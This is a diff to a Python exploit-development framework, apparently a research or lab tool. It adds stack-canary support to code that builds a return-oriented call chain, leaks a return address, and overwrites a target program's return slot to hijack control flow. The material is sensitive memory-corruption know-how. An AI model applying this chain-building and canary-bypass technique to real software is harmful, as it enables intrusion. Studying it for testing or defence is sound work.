@@ -3,6 +3,7 @@
 from collections.abc import Callable, Iterable
 
 from rewritelab.attacks.anatomy import Image
+from rewritelab.attacks.canary import Canary
 from rewritelab.attacks.chain import Call, Chain, find_chain
 from rewritelab.attacks.flow import Flow, Starts, explore
 from rewritelab.attacks.model import TOKEN_SIZE, AttackBroken, Attacker
@@ -31,6 +32,7 @@ def relay_chain(
     starts: Starts,
     memory: range,
     restored: tuple[tuple[str, int], ...] = (),
+    secrets: tuple[tuple[int, int], ...] = (),
 ) -> Chain:
     """`memory` is the attacker's to fill: its start takes the token, the rest any fake frames."""
     source, sink = attacker.relay
@@ -39,7 +41,7 @@ def relay_chain(
         Call("write", (sink, memory.start, TOKEN_SIZE), TOKEN_SIZE),
         Call("exit_group", (), None),
     )
-    return find_chain(code, calls, memory[TOKEN_SIZE:], starts, restored)
+    return find_chain(code, calls, memory[TOKEN_SIZE:], starts, restored, secrets)
 
 
 def report_chain(attacker: Attacker, step: str, chain: Chain, image: Image) -> None:
@@ -77,12 +79,21 @@ def leak_return_address(attacker: Attacker, target: Notepad, layout: Layout) -> 
     return live
 
 
-def deliver(attacker: Attacker, target: Notepad, chain: Chain, layout: Layout, gap: int) -> None:
+def deliver(
+    attacker: Attacker,
+    target: Notepad,
+    chain: Chain,
+    layout: Layout,
+    gap: int,
+    canary: Canary | None = None,
+) -> None:
     """Writes the chain from within `edit`, and lets edit_note return into it."""
     stack = layout.return_slot + gap
     with attacker.attempting("deliver the chain"):
         target.write(TOKEN_SIZE, chain.scratch)
         target.write(stack - len(chain.frame), chain.frame + chain.stack)
+        if canary:
+            target.write(canary.slot, WORD.pack(canary.value))
         target.write(layout.return_slot, WORD.pack(chain.entry))
     attacker.did(
         "deliver the chain",
